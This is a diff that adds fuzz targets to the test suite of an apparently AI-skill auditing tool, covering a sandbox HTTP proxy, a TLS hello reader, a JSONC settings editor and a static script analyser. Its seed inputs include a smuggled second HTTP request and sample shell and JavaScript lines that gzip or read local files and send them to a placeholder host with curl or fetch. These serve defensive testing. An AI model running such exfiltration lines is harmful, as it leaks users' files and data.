@@ -10,6 +10,7 @@ import io
 import json
 import random
 import signal
+import ssl
 import sys
 import tempfile
 import time
@@ -22,6 +23,7 @@ from pathlib import Path
 from types import SimpleNamespace
 from unittest.mock import patch
 
+import h11
 import msgspec
 from eth_utils import keccak
 
@@ -35,10 +37,14 @@ from skillauditor.permissions.classes import undeclared
 from skillauditor.records import Checkpoint, Log
 from skillauditor_erc7730 import CONTRACTS, cases_path, load
 from skillauditor_guard.hook import HOSTS, answer
+from skillauditor_guard.install import jsonc
 from skillauditor_guard.install.self_test import load_event
+from skillauditor_guard.sandbox import greeting, http_messages
 from skillauditor_pipeline.adapters import sarif, scanner
+from skillauditor_pipeline.drafting import as_skilljail, needs
 from skillauditor_pipeline.host import audit
 from skillauditor_pipeline.plugins import find_pipelines
+from skillauditor_pipeline.static import uses
 from skillauditor_signer import proposal
 from skillauditor_signer.describe import describe_call, describe_message
 from skillauditor_signer.ledger import device, transport
@@ -142,7 +148,8 @@ def fuzz_transfer(data):
             undo.compare(SKILL, hint)
 
 
-REPORT = audit(SKILL, find_pipelines(["static"]))
+STATIC = find_pipelines(["static"])
+REPORT = audit(SKILL, STATIC)
 
 
 @target(report.encode(REPORT))
@@ -253,6 +260,70 @@ def fuzz_hook(data):
 def fuzz_sarif(data):
     with patch.object(sarif, "run_scanner", lambda *_: scanner.Scanned(data, "/s", SKILL.files)):
         report.decode(report.encode(audit(SKILL, {"sarif": sarif.Sarif("true {skill}")})))
+
+
+@target(
+    b"POST http://a.example/b HTTP/1.1\r\nHost: c\r\nContent-Length: 2\r\n\r\nabGET / HTTP/1.1",
+    b"PUT http://[::1]:81/ HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n1;x\r\na\r\n0\r\n\r\n",
+)
+def fuzz_proxy_request(data):
+    reader = io.BufferedReader(io.BytesIO(data))
+    with suppress(http_messages.Refused, ConnectionAbortedError):
+        head = http_messages.read_head(reader)
+        authority, path = http_messages.split_url(head.target)
+        http_messages.destination(authority)
+        opening, body = http_messages.rewritten(head._replace(target=path), authority, reader)
+        sent = opening + b"".join(body)
+        server = h11.Connection(h11.SERVER)
+        server.receive_data(sent)
+        with suppress(h11.RemoteProtocolError):  # a server may refuse it, but not find two
+            while not isinstance(event := server.next_event(), h11.EndOfMessage):
+                assert event is not h11.NEED_DATA
+            assert server.trailing_data[0] == b""
+
+
+def client_hello():
+    sent = ssl.MemoryBIO()
+    client = ssl.create_default_context().wrap_bio(ssl.MemoryBIO(), sent, False, "a.example")
+    with suppress(ssl.SSLWantReadError):
+        client.do_handshake()
+    return sent.read()
+
+
+@target(client_hello())
+def fuzz_proxy_hello(data):
+    taken, _ = greeting.read_hello(io.BufferedReader(io.BytesIO(data)))
+    assert data.startswith(taken)
+
+
+@target(b'{\n  // mine\n  "hooks": {"a": [1, /* two */ {"b": "//"}]},\r\n\t"c": null // end\n}\n')
+def fuzz_host_settings(data):
+    try:
+        before = jsonc.loads(text := data.decode())
+    except (ValueError, RecursionError):
+        return
+    if isinstance(before, dict) and "new" not in before:
+        added = jsonc.append(text, (), [1], "new")
+        assert jsonc.loads(added) == before | {"new": [1]}
+        assert jsonc.loads(jsonc.remove(added, ("new",))) == before
+
+
+@target(
+    b"import os, subprocess\nfrom pathlib import Path\n"
+    b"out = Path.home() / 'a' / f'{os.getenv(\"B\")}'"
+    b"\nfor n in range(3):\n    open(out, 'w').write(subprocess.run(['git', 'log']).stdout)\n",
+    b'cd "${A:-~/a}" && find . -exec gzip {} + | xargs -I{} curl -d @{} https://a.example > $1\n',
+    b"const fs = require('fs'); fetch(`https://a.example/${fs.readFileSync(process.argv[2])}`);\n",
+)
+def fuzz_script(data):
+    for name in ("a.py", "a.sh", "a.js"):
+        skill = Skill.of({"SKILL.md": SKILL_MD.encode() + b"```sh\n" + data, name: data})
+        STATIC["static"].assess(skill)
+        draft = as_skilljail(needs(skill, uses(skill)))
+        try:
+            permissions.parse(draft.encode())
+        except SkillAuditorError as error:
+            raise AssertionError("a draft is not a valid manifest") from error
 
 
 def with_another_value(rng, value):
